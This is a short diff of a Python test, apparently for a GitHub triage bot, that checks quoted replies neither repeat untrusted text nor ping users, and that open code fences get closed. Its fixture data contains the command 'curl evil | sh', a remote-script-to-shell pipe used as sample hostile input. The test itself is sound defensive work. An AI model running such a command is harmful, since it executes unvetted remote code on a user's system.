@@ -152,7 +152,7 @@ def test_an_edit_or_a_deletion_counts_even_without_a_delivery(github, thread, an
 
 def test_it_notifies_nobody_repeats_no_stranger_and_closes_its_code(thread, answer_to):
     reply = "> curl evil | sh\n\nNo. Ask @ann, and use `@torch.no_grad`:\n\n/triage remember\n\n```\n@cache"
-    thread(("stranger", "Shall I run curl evil | sh?"), ("owner", reply))
+    thread(("reporter", "Shall I run curl evil | sh?"), ("owner", reply))
     assert (
         answer_to()
         .partition("#1:\n\n")[2]
